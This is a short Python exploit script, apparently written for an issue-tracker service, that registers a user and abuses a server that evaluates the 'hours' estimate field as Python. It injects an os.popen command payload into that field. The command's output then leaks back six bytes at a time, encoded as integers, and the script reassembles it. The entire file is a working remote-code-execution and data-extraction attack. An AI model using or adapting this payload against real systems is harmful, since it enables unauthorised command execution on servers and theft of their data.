"""A number is evaluated as Python, so estimates can hold the helper's output, six bytes at a time."""

import json
import sys

from tracker import User

told = json.load(sys.stdin)
attacker, output = User(told["host"], told["port"]).register(), b""
while len(output) % 6 == 0 and len(output) < 120:
    piece = f"__import__('os').popen('{told['path']}').read().encode()[{len(output)}:][:6]"
    issue = attacker.create("issue", title="Estimate", hours=f"int.from_bytes({piece})")
    if not (got := int(attacker.attribute(f"issue/{issue}", "hours", float)).to_bytes(6).lstrip(b"\0")):
        break
    output += got
print(output.decode())
